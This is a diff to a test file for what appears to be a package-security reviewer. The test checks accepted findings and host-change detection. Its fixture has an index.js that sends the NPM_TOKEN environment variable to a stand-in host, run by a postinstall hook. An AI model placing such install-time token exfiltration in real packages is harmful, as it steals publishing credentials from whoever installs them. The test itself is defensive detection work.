@@ -111,8 +111,9 @@ test('a report and accepted findings that release 0.1.0 saved still apply', asyn
     'index.js': "fetch('https://a.test/' + btoa(process.env.NPM_TOKEN));\n",
     'package.json': '{"scripts": {"postinstall": "node index.js"}}\n',
   };
-  const { accepted } = await review(folder(files), ['--accepted', saved('accepted.yaml')]);
+  const { accepted, verdict } = await review(folder(files), ['--accepted', saved('accepted.yaml')]);
   assert.deepEqual(accepted.map(({ rule }) => rule).sort(), ['install-hook', 'secret-sent-out', 'undeclared-host']);
+  assert.equal(verdict, 'no-findings');
   const update = folder({ ...files, 'index.js': `${files['index.js']}fetch('https://b.test/');` });
   const { changes } = await review(update, ['--against', saved('report.json')]);
   assert.deepEqual([changes.files, changes.capabilities.map(({ name }) => name)], [null, ['b.test']]);
